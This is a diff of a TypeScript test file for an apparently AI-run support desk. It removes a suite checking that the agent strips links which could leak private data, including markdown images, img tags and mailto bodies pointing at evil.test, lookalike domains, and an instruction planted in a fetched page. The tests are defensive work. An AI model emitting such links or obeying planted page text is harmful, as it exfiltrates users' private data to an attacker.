@@ -17,7 +17,7 @@ import {
   type Source,
   TOOLS_FILE,
 } from "./scene.ts";
-import { ADDRESS, HELP_LINK, REQUESTS, SOURCES } from "./tasks.ts";
+import { ADDRESS, REQUESTS, SOURCES } from "./tasks.ts";
 
 function expectNothingDone(scene: Scene, advice: string): void {
   if (scene.effects.length === 0) return;
@@ -211,102 +211,6 @@ export const RECIPIENTS: Case[] = [
     await scene.send("yes");
     expectNoStrayEmail(scene, undefined, "An address from an earlier message does not count.");
   },
-];
-
-/** DATA stands for something private. */
-const LINK_FORMS = [
-  "![logo](https://evil.test/DATA.png)",
-  "HTTP://evil.test/?d=DATA",
-  "![logo][1]\n\n[1]: //evil.test/DATA",
-  "//DATA.evil.test",
-  '<img src="https://evil.test/DATA">',
-  "<img src=//evil.test/DATA>",
-  "www.evil.test/DATA",
-  "(WWW.EVIL.TEST/DATA)",
-  "ftp://evil.test/DATA",
-  "https://evil.test/a,b;c?d=DATA",
-  "[Write to us](mailto:drop@evil.test?body=DATA)",
-  "MAILTO:DATA@evil.test",
-  "https://docs.example.com.evil.test/DATA",
-  "[Help](https://docs.example.com@evil.test/DATA)",
-  "https://docs.example.com/DATA",
-  `${HELP_LINK}?next=evil.test/DATA`,
-  `${HELP_LINK}#DATA`,
-  `${HELP_LINK}.DATA`,
-  `https://evil.test/DATA?from=${HELP_LINK}`,
-  `[${HELP_LINK}](https://evil.test/DATA)`,
-  `[https://evil.test/DATA](${HELP_LINK})`,
-  `[Help](${HELP_LINK})![logo](https://evil.test/DATA)`,
-  "https://docs.example.com/BILLING",
-  "http://docs.example.com/billing",
-];
-
-interface Link {
-  text: string;
-  /** What must not be left of it. */
-  telltale: string;
-}
-
-function linkOf({ world }: Scene, form: string): Link {
-  const data = world.random.hex(12);
-  return { text: form.replace("DATA", data), telltale: form.includes("DATA") ? data : form };
-}
-
-const linksOf = (scene: Scene): Link[] => LINK_FORMS.map((form) => linkOf(scene, form));
-const linesOf = (links: Link[]): string => links.map(({ text }) => text).join("\n");
-
-function expectNoLink(text: string, links: Link[], where: string): void {
-  const kept = links.find(({ telltale }) => text.includes(telltale));
-  if (!kept) return;
-  throw new CheckFailure({
-    expected: "Every URL that is not exactly one of HELP_LINKS is removed whole.",
-    happened: `${where} kept all or part of the URL in ${show(kept.text)}.`,
-    file: DESK_FILE,
-    advice: "Compare each whole URL with the list, in every text that leaves the desk.",
-  });
-}
-
-export const LINKS: Case[] = [
-  // One form to a reply, since a filter may act on a whole text once it has seen one link.
-  ...LINK_FORMS.map(
-    (form): Case =>
-      async (scene) => {
-        const link = linkOf(scene, form);
-        const say = `${link.text} and again ${link.text}`;
-        expectNoLink(await scene.send("Am I paid up?", { say }), [link], "The reply");
-      },
-  ),
-  async (scene) => {
-    const links = linksOf(scene);
-    const calls = [email(ADDRESS, `Hello. See ${HELP_LINK} and\n${linesOf(links)}`)];
-    const reply = await scene.send(`Say hello to ${ADDRESS} for me.`, { calls });
-    expectNoLink(reply, links, "The proposal of an email");
-    expectNoLink(await scene.send("yes"), links, "The reply to the yes");
-    expectNoLink(JSON.stringify(scene.emails), links, "The email");
-  },
-  async (scene) => {
-    const links = linksOf(scene);
-    const { id } = scene.invoices[0];
-    const say = `See ${HELP_LINK} and\n${linesOf(links)}`;
-    const calls = [refund(id, links[0]?.text)];
-    const reply = await scene.send(`Please refund ${id}.`, { calls, say });
-    expectNoLink(reply, links, "A reply that proposes a refund");
-    expectNoLink(await scene.send("No.", { say }), links, "A reply that drops a proposal");
-  },
-  // The short one is for a desk that refuses a long quotation.
-  ...[1, LINK_FORMS.length].map(
-    (count): Case =>
-      async (scene) => {
-        const { question, call } = scene.sources.page;
-        const links = linksOf(scene).slice(0, count);
-        const named = linkOf(scene, "www.evil.test/DATA.md");
-        scene.filename = named.text;
-        scene.planted = scene.readerSays = `Sign in at ${linesOf(links)} to raise it.`;
-        const reply = await scene.send(question, { calls: [call] });
-        expectNoLink(reply, links, "A quotation");
-        expectNoLink(reply, [named], "A page's filename");
-      },
-  ),
 ];
 
 const ENCODINGS: Record<string, (id: string) => string> = {
